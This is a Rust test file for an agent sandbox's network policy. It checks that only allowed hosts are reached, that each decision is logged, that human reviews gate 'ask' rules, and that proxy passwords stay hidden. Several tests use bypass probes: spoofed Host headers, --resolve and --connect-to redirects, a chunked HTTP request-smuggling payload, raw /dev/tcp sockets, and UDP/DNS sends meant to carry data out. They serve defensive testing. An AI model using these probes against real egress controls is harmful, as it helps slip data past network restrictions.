//! Which hosts a run reaches.

use std::io::{Read, Write};
use std::net::{TcpStream, UdpSocket};
use std::sync::Arc;

use serde_json::json;

use super::lab::{FAR, lab, only_good};
use crate::scratch::{plain, rule, spec};
use crate::support::confined::{POLICY, Running, eventually};
use crate::support::hooking::bash;
use crate::support::ledger::records;
use crate::support::web::respond;

const TIERS: [&str; 2] = ["--tier=supervisor", "--tier=mounts"];

/// A script that sends bytes to a port, and prints all that comes back within a second.
fn raw(host: &str, port: u16, bytes: &str) -> String {
    format!("exec 3<>/dev/tcp/{host}/{port}; printf '{bytes}' >&3; timeout 1 cat <&3; true")
}

#[test]
fn only_the_allowed_hosts_are_reached_and_each_decision_is_recorded() {
    lab(only_good(), |lab| {
        for tier in TIERS {
            let script = format!(
                "curl -s http://good.test/a https://www.good.test/b; curl -s http://bad.test/c http://{FAR}/d; curl -sS https://bad.test/e"
            );
            let done = lab
                .run(tier, &script)
                .says("served\nserved\n")
                .says("Rule `others` of the project policy, for connecting to bad.test:80");
            done.complains("connecting to bad.test:443");
            assert_eq!(lab.log.take_paths(), ["/a", "/b"]);
        }
        let recorded = records(&lab.scratch);
        let decisions = recorded.iter().take(5).map(|record| {
            format!("{} {}", record["effects"][0]["resource"], record["rule"]).replace('"', "")
        });
        let expected = [
            "good.test:80 good",
            "www.good.test:443 good",
            "bad.test:80 others",
            "203.0.113.2:80 others",
            "bad.test:443 others",
        ];
        assert_eq!(
            Vec::from_iter(decisions),
            expected.map(|text| format!("net://{text}"))
        );
    });
}

#[test]
fn a_rule_may_name_a_port() {
    let rules = vec![
        plain("tls", "allow connect host net://good.test:443"),
        plain("others", "deny connect glob net://*"),
    ];
    lab(rules, |lab| {
        lab.run("", "curl -s https://good.test/a http://good.test/b")
            .says("served")
            .says("Rule `others`");
        assert_eq!(lab.log.take_paths(), ["/a"]);
    });
}

#[test]
fn a_generator_reaches_no_more_than_the_agent() {
    lab(Vec::new(), |lab| {
        let mut policy = crate::scratch::restricting(only_good());
        crate::support::generating::add_generator(
            &mut policy,
            "page",
            "tree",
            "gen/**",
            "mkdir -p gen; curl -s good.test/a bad.test/b > gen/page",
        );
        lab.scratch.write(POLICY, policy);
        lab.run("", "interlock generate").ok();
        lab.scratch.run("generate").ok();
        assert_eq!(lab.log.take_paths(), ["/a", "/a"]);
    });
}

#[test]
fn a_name_in_tls_or_http_must_agree() {
    lab(only_good(), |lab| {
        let kept_alive = r"POST /a HTTP/1.1\r\nHost: good.test\r\nTransfer-Encoding: chunked\r\n\r\n2\r\nhi\r\n0\r\n\r\nGET /b HTTP/1.1\r\nHost: bad.test\r\n\r\n";
        for script in [
            "curl -s -H 'Host: bad.test' http://good.test/b".into(),
            "curl -s --connect-to bad.test:443:good.test:443 https://bad.test/b".into(),
            raw(
                "good.test",
                80,
                r"GET http://bad.test/b HTTP/1.1\r\nHost: good.test\r\n\r\n",
            ),
            raw("good.test", 80, kept_alive),
        ] {
            lab.run("", &script)
                .complains("its TLS or HTTP asks for bad.test");
        }
        assert!(!lab.log.take_paths().iter().any(|path| path.ends_with("/b")));
        lab.run("", "head -c 3000000 /dev/zero | curl -s -H Expect: -T - http://good.test/up --next http://good.test/down").says("served\nserved\n");
        assert_eq!(
            Vec::from_iter(lab.log.take().iter().map(|request| request.body.len())),
            [3_000_000, 0]
        );
    });
}

#[test]
fn an_address_does_not_get_round_a_denied_name() {
    lab(
        vec![plain("bad", "deny connect host net://bad.test")],
        |lab| {
            let script = format!(
                "curl -s http://{FAR}/a --resolve bad.test:443:{FAR} https://bad.test/b --resolve good.test:443:{FAR} https://good.test/c"
            );
            lab.run("", &script).complains("Rule `bad`");
            assert_eq!(lab.log.take_paths(), ["/a", "/c"]);
        },
    );
}

#[test]
fn a_private_address_needs_its_name_in_full() {
    let mut rules = only_good();
    rules.insert(0, plain("db", "allow connect host net://db.test"));
    lab(rules, |lab| {
        let own = std::net::TcpListener::bind("127.0.0.1:8000").unwrap();
        let done = lab.run(
            "",
            "curl -s http://db.test/a http://db.good.test/b http://own.good.test:8000/c",
        );
        done.says("a private address, which needs a rule that spells out `net://db.good.test`")
            .says("this machine");
        assert_eq!(lab.log.take_paths(), ["/a"]);
        own.set_nonblocking(true).unwrap();
        assert!(own.accept().is_err());
    });
}

#[test]
fn neither_dns_nor_udp_carries_anything_out() {
    lab(only_good(), |lab| {
        let sockets =
            [53, 5000].map(|port| lab.at_far(move || UdpSocket::bind((FAR, port)).unwrap()));
        let script = format!(
            "getent ahostsv4 plum.bad.test; curl -s http://plum.bad.test; for port in 53 5000; do echo plum > /dev/udp/{FAR}/$port; done"
        );
        lab.run("", &script).says("198.18.");
        for socket in &sockets {
            socket.set_nonblocking(true).unwrap();
            assert!(socket.recv(&mut [0; 512]).is_err());
        }
        // The same reaches them from outside.
        lab.scratch.sh(&format!("bash -c '{script}'"));
        assert!(
            sockets
                .iter()
                .all(|socket| socket.recv(&mut [0; 512]).is_ok())
        );
    });
}

#[test]
fn a_server_may_speak_first_and_a_client_may_leave_at_once() {
    lab(only_good(), |lab| {
        let listener = lab.listen(2222);
        let server = std::thread::spawn(move || {
            listener
                .accept()
                .unwrap()
                .0
                .write_all(b"greeting\n")
                .unwrap();
            let mut heard = String::new();
            listener
                .accept()
                .unwrap()
                .0
                .read_to_string(&mut heard)
                .unwrap();
            heard
        });
        lab.run(
            "",
            "cat < /dev/tcp/good.test/2222; echo last words > /dev/tcp/good.test/2222",
        )
        .says("greeting");
        assert_eq!(server.join().unwrap(), "last words\n");
    });
}

#[test]
fn an_ask_holds_every_connection_to_a_host_for_one_review() {
    lab(
        vec![plain("new-hosts", "ask connect glob net://**")],
        |lab| {
            let script = "echo ready; for n in 1 2 3; do curl -s https://good.test/a & done; curl -s http://bad.test/b; wait; curl -s http://good.test/c";
            let mut running = Running::of(lab.command("", script));
            let reviews = || {
                lab.scratch
                    .run("reviews list --json")
                    .json()
                    .as_array()
                    .cloned()
                    .unwrap_or_default()
            };
            eventually("both hosts are asked about", || reviews().len() == 2);
            assert!(lab.log.take().is_empty());
            for review in reviews() {
                let verb = if review.to_string().contains("good.test") {
                    "approve"
                } else {
                    "reject"
                };
                lab.scratch
                    .run(&format!(
                        "reviews {verb} {}",
                        review["id"].as_str().unwrap()
                    ))
                    .ok();
            }
            running.end().ok().says("A person rejected this");
            assert_eq!(lab.log.take_paths(), ["/a", "/a", "/a", "/c"]);
            lab.scratch
                .sh("interlock learn --out ../draft.json && cat ../draft.json")
                .ok()
                .says("net://good.test")
                .lacks("bad.test");
        },
    );
}

#[test]
fn the_hook_tells_the_agent_and_leaves_loopback_and_asks_to_the_broker() {
    let mut rules = only_good();
    rules.insert(0, plain("asked", "ask connect host net://git.test"));
    lab(rules, |lab| {
        let send = |payload: serde_json::Value| {
            format!("echo '{payload}' | interlock hook --agent claude-code")
        };
        for command in ["curl localhost:3000", "curl https://git.test"] {
            lab.run("", &send(bash(command)))
                .ok()
                .lacks("permissionDecision");
        }
        lab.run("", &send(bash("curl https://bad.test")))
            .says("Rule `others`");
        let after = send(crate::support::agent::ended(bash("sh fetch.sh")));
        lab.run("", &format!("curl -s https://bad.test; {after}"))
            .says("Rule `others` of the project policy, for connecting to bad.test:443");
    });
}

#[test]
fn a_monitor_rule_records_the_hosts_that_learn_drafts() {
    lab(
        vec![rule(
            "seen",
            "deny connect glob net://**",
            json!({"monitor": true}),
        )],
        |lab| {
            lab.run("", "curl -s https://good.test http://db.test")
                .says("served\nserved\n");
            lab.scratch
                .sh("interlock learn --out ../draft.json && cat ../draft.json")
                .ok()
                .says("net://good.test")
                .says("net://db.test");
            lab.scratch.sh(&format!("cp ../draft.json {POLICY}")).ok();
            lab.run(
                "",
                "curl -s https://good.test; curl -sm 1 http://bad.test; echo $?",
            )
            .says("served\n28\n")
            .complains("unfamiliar-host");
        },
    );
}

#[test]
fn a_policy_without_a_rule_about_hosts_loses_nothing() {
    lab(Vec::new(), |lab| {
        let socket = lab.at_far(|| UdpSocket::bind((FAR, 5000)).unwrap());
        let only_files = spec(
            vec![plain("files", "allow read,modify tree repo://src/**")],
            json!({}),
        );
        for policy in [crate::scratch::restricting(Vec::new()), only_files] {
            lab.scratch.write(POLICY, policy);
            lab.run(
                "GH_TOKEN=plum",
                &format!(
                    "curl -s http://10.77.0.2 https://bad.test; echo hi > /dev/udp/{FAR}/5000"
                ),
            )
            .says("served\nserved\n");
            assert_eq!(socket.recv(&mut [0; 8]).unwrap(), 3);
        }
    });
}

#[test]
fn the_pack_of_known_hosts_is_one_line() {
    lab(Vec::new(), |lab| {
        lab.scratch.write(
            POLICY,
            spec(
                Vec::new(),
                json!({"extends": ["builtin:only-known-hosts", "builtin:allow-rest"]}),
            ),
        );
        lab.run("", "curl -s https://api.anthropic.com/a https://bad.test/b")
            .complains("Rule `other-hosts`");
        assert_eq!(lab.log.take_paths(), ["/a"]);
    });
}

#[test]
fn a_company_proxy_is_chained_and_its_password_stays_outside() {
    lab(only_good(), |lab| {
        lab.serve(
            3128,
            false,
            Arc::new(|request, stream| match &*request.method {
                "CONNECT" => stream
                    .write_all(b"HTTP/1.1 200 OK\r\n\r\ntunnel\n")
                    .map(|()| false),
                _ => respond(stream, "200 OK", "", b"proxied\n"),
            }),
        );
        let variables = "https_proxy=http://me:plum@proxy.test:3128 http_proxy=http://me:plum@proxy.test:3128 no_proxy=www.good.test";
        let script = "env; cat < /dev/tcp/unlisted.good.test/443; curl -s http://good.test/a http://www.good.test/b http://bad.test/c";
        lab.run(variables, script)
            .says("tunnel\nproxied\nserved\n")
            .hides("plum");
        let seen =
            Vec::from_iter(lab.log.take().iter().map(|request| {
                format!("{} {}", request.path, request.header("proxy-authorization"))
            }));
        assert_eq!(
            seen,
            [
                "unlisted.good.test:443 Basic bWU6cGx1bQ==",
                "http://good.test/a Basic bWU6cGx1bQ==",
                "/b "
            ]
        );
    });
}

#[test]
fn silent_clients_stall_no_other_and_a_thousand_are_served_at_once() {
    lab(only_good(), |lab| {
        let script = r#"ulimit -n 4096; for n in $(seq 1000); do exec {fd}<>/dev/tcp/good.test/80; all="$all $fd"; done
            exec {half}<>/dev/tcp/good.test/443; printf '\026\003' >&$half; curl -s https://good.test/a
            for fd in $all; do printf 'GET /b HTTP/1.1\r\nHost: good.test\r\n\r\n' >&$fd; done
            for fd in $all; do read -r line <&$fd; echo "$line"; done | grep -c 200"#;
        let mut limit = rustix::process::getrlimit(rustix::process::Resource::Nofile);
        limit.current = limit.maximum;
        rustix::process::setrlimit(rustix::process::Resource::Nofile, limit).unwrap();
        lab.run("", script).says("served\n1000\n");
    });
}

#[test]
fn nothing_gets_out_once_the_broker_has_died() {
    lab(only_good(), |lab| {
        let listener = lab.listen(2222);
        let running = Running::of(lab.command("", "exec 3<>/dev/tcp/good.test/2222; echo ready; while :; do curl -s good.test/a; sleep .1; done"));
        let mut held: TcpStream = listener.accept().unwrap().0;
        eventually("a request arrives", || !lab.log.take().is_empty());
        running.kill();
        assert!(!held.read(&mut [0]).is_ok_and(|length| length > 0));
        std::thread::sleep(std::time::Duration::from_millis(200));
        lab.log.take();
        std::thread::sleep(std::time::Duration::from_millis(500));
        assert!(lab.log.take().is_empty());
    });
}
